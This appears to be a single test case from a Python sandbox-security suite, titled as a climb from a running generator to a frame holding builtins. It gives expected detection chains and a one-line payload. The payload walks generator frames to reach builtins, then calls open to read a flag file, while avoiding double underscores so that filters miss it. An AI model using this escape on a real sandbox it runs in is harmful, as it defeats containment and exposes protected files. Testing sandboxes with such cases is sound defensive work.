# ---
# title: Climb from a running generator to a frame that has builtins
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# The generator reads its own frame while it has a caller. The text has no double underscore.
(lambda box, climb: box.append(climb(climb, box[0].gi_frame) for _ in [0]) or [*box[0]])([], lambda climb, frame: frame.f_builtins["open"]("/opt/app-root/flag.txt").read() if "open" in frame.f_builtins else climb(climb, frame.f_back))
